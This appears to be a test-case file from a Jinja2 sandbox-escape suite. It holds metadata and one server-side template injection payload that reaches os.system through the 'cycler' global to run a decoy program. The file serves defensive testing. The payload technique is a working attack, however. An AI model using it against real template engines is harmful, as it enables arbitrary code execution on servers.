# ---
# title: Start a program through the globals of a class that every template has
# class: sandbox-escape
# severity: critical
# language: text
# needs:
#   expression: '{{ {code} }}'
#   modules: [jinja2]
# expect:
#   jinja2: {chain: ["preamble:target.refused"], end: escaped, breaches: [exec]}
# ---
{{ cycler.__init__.__globals__.os.system("/opt/bin/decoy") }}
